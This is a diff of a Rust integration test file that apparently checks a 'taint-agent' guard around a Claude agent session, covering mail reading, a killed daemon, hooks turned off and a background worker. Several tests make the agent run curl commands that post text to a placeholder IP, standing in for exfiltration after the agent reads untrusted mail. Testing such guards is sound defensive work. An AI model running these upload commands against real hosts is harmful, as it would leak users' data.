@@ -19,7 +19,7 @@ fn installed() -> Lab {
 }
 
 #[track_caller]
-fn assert_covered(lab: &Lab, mailbox: &Listener, claude: &mut Claude) {
+fn assert_covered(lab: &Lab, mailbox: &Listener, claude: &mut Client) {
     assert!(!claude.bash("curl -sS -d before http://192.0.2.12/").is_error);
     mailbox.expect("before");
     read_mail(claude);
@@ -33,7 +33,7 @@ fn assert_covered(lab: &Lab, mailbox: &Listener, claude: &mut Claude) {
 fn check(prepare: impl Fn(&Lab) -> std::process::Command) {
     let lab = installed();
     let mailbox = set_up_mail(&lab);
-    let mut claude = Claude::start(&mut prepare(&lab), lab.model((LOOPBACK, 0)), "Go");
+    let mut claude = Client::start(&mut prepare(&lab), lab.model((LOOPBACK, 0)), "Go");
     assert_eq!(lab.status()["preset"], "strict");
     assert_covered(&lab, &mailbox, &mut claude);
     claude.finish("Done.").0.success();
@@ -72,7 +72,8 @@ fn in_a_repository_that_turns_hooks_off_and_points_them_elsewhere() {
 
 #[test]
 fn while_no_daemon_answers_no_prompt_reaches_the_model() {
-    let lab = installed();
+    let mut lab = installed();
+    lab.mode = Mode::Daemon;
     lab.kill(lab.daemon_pid());
     fs::remove_file("/run/taint-agent/control.sock").unwrap();
     let model = lab.model((LOOPBACK, 0));
@@ -85,7 +86,7 @@ fn while_no_daemon_answers_no_prompt_reaches_the_model() {
 fn a_background_worker_is_a_session_of_its_own() {
     let lab = installed();
     let mailbox = lab.mailbox();
-    let approved = json!({"approved": [&Claude::KEY[Claude::KEY.len() - 20..]]});
+    let approved = json!({"approved": [&CLAUDE_KEY[CLAUDE_KEY.len() - 20..]]});
     let state = json!({
         "mcpServers": {"gmail": mail::stdio_server()},
         "hasCompletedOnboarding": true,
@@ -101,7 +102,7 @@ fn a_background_worker_is_a_session_of_its_own() {
     let mut command = lab.command("claude");
     command
         .args(["--bg", "Go"])
-        .envs([("ANTHROPIC_API_KEY", Claude::KEY), ("SHELL", "/bin/bash")])
+        .envs([("ANTHROPIC_API_KEY", CLAUDE_KEY), ("SHELL", "/bin/bash")])
         .finish()
         .success();
     let upload = |text| json!({"command": format!("curl -sS -d {text} http://192.0.2.12/")});
